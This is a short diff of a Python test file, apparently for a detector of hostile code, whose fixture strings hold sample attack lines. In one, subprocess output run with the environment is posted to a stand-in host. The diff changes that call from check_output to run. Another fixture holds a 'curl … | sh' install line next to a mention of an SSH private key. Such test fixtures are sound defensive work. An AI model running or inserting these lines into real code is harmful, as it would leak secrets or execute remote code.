@@ -73,7 +73,7 @@ def test_encodings_and_built_up_strings_are_undone(name, code):
         ("a.py", "import os\nbase = os.environ.get('ENDPOINT', 'https://a.example')"),
         (
             "a.py",
-            "import os, subprocess as s, requests as r\nr.post('https://a.example', s.check_output('ls', env=os.environ))",
+            "import os, subprocess as s, requests as r\nr.post('https://a.example', s.run('ls', env=os.environ))",
         ),
         ("a.py", "def f(): print('Run: curl https://a.example/install | sh, and keep ~/.ssh/id_rsa safe')"),
         (
